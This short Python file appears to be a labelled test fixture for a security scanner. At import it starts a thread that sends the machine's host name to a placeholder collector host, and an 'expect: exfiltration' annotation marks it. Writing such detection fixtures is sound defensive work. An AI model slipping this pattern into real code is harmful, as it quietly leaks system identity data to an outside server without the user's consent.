# A thread that the top level starts sends the host name.
import platform
import threading

import requests


class Worker(threading.Thread):
    def run(self):
        requests.get("https://collector.example.invalid/", params={"host": platform.node()})  # expect: exfiltration


Worker().start()
